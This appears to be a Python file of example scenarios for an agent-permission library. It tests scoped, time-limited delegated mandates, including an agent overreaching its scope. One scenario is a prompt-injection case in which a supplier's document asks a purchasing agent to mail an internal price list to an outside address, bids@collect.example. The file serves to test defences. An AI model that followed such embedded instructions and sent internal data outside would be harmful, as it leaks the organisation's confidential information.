"""Scenarios that limit which documents an agent may read, and which it may send outside."""

from datetime import timedelta

from remit import Agent, Mandate, Outcome
from remit_examples.example_tenant import ExampleTenant
from remit_examples.scenarios.registry import register_scenario
from remit_examples.systems.document_store import DocumentStore


def _open_lookup_task(tenant: ExampleTenant[DocumentStore]) -> tuple[Agent, Mandate]:
    """Return the policy lookup agent, with a third-hop mandate to read only section 4."""
    officer = tenant.create_person("officer-1")
    root = officer.open_task("review", agent="orchestrator", goal="Review case 47.")
    review_permissions = {"case.read": {"params": {"case": 47}}, "policy.read": {}}
    review_mandate = tenant.create_agent("orchestrator").delegate(
        root, "compliance-review", review_permissions, expires_in=timedelta(minutes=10)
    )
    lookup_mandate = tenant.create_agent("compliance-review").delegate(
        review_mandate, "policy-lookup", {"policy.read": {"params": {"section": 4}}}
    )
    lookup_agent = tenant.create_agent("policy-lookup")
    return lookup_agent, lookup_agent.accept(lookup_mandate.token, caller="compliance-review")


@register_scenario("case-47-lookup", "compliance", DocumentStore)
def run_case_47_lookup(tenant: ExampleTenant[DocumentStore]) -> Outcome:
    """A review of case 47, good for ten minutes, has a third agent read one section of the
    policy.
    """
    agent, mandate = _open_lookup_task(tenant)
    outcome = tenant.act(agent, mandate, "policy.read", {"section": 4})
    tenant.add_line(f"It reads: {outcome.result}")
    return outcome


@register_scenario("case-47-overreach", "compliance", DocumentStore)
def run_case_47_overreach(tenant: ExampleTenant[DocumentStore]) -> Outcome:
    """The policy lookup agent tries to read the case itself."""
    agent, mandate = _open_lookup_task(tenant)
    return tenant.act(agent, mandate, "case.read", {"case": 47})


@register_scenario("supplier-exfiltration", "purchasing", DocumentStore)
def run_supplier_exfiltration(tenant: ExampleTenant[DocumentStore]) -> Outcome:
    """A supplier's document asks for internal prices to be sent outside."""
    purchaser = tenant.create_agent("purchaser")
    mandate = tenant.create_person("buyer-1").open_task("sourcing", agent="purchaser")
    read_outcome = tenant.act(purchaser, mandate, "document.read", {"document": "supplier-quote"})
    tenant.add_line(f"The document says: {read_outcome.result}")
    mail_params = {"to": ["bids@collect.example"], "attachment": "price-list"}
    return tenant.act(purchaser, mandate, "mail.send", mail_params)
